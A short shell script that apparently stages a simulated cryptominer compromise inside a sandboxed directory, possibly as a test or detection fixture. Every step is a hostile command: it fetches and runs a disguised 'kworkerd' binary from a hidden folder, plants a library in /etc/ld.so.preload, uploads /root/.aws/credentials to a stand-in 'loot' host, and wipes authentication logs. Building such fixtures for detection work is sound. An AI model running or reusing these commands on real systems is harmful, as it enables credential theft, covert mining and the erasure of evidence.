#!/bin/sh
# Installs the stand-in for a miner and its library, and then removes the traces.
set -e
[ "$(stat -c %d:%i /etc)" = "$(stat -c %d:%i /run/stage/batch1/etc)" ] || exit 2

mkdir /var/tmp/.k
curl -sS -o /var/tmp/.k/kworkerd http://dl.minerkit.test/kworkerd
chmod +x /var/tmp/.k/kworkerd
setsid flock -F -n /var/tmp/.k/lock /var/tmp/.k/kworkerd --first </dev/null >/dev/null 2>&1 &
until [ -s /var/tmp/.k/pid ]; do sleep 0.2; done

curl -sS -o /tmp/keep.c http://dl.minerkit.test/keep.c
gcc -shared -fPIC -o /usr/local/lib/libkeep.so /tmp/keep.c
echo /usr/local/lib/libkeep.so >/etc/ld.so.preload

curl -sS -o /dev/null -T /root/.aws/credentials http://loot.minerkit.test/
rm /tmp/keep.c
truncate -s 0 /var/log/auth.log /var/log/btmp
